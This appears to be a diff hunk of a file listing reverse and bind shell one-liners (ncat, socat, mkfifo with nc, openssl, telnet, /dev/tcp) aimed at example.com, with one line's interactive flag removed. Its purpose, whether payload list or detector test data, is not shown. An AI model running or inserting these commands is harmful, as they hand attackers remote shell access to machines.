@@ -169,7 +169,7 @@ xxd -r -p /tmp/x.hex /tmp/x.py; python3 /tmp/x.py
 ncat -lk 4444 --sh-exec 'bash -i'
 socat exec:'bash -li',pty,stderr tcp:example.com:4444
 socat -d -d OPENSSL:example.com:443 SYSTEM:sh
-mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc example.com 4444 > /tmp/f
+mkfifo /tmp/f; cat /tmp/f | sh 2>&1 | nc example.com 4444 > /tmp/f
 mkfifo /tmp/f; sh -i < /tmp/f 2>&1 | openssl s_client -quiet -connect example.com:443 > /tmp/f
 mknod /tmp/f p; telnet example.com 4444 < /tmp/f | sh > /tmp/f
 exec 5<>/dev/tcp/example.com/4444; sh <&5 >&5
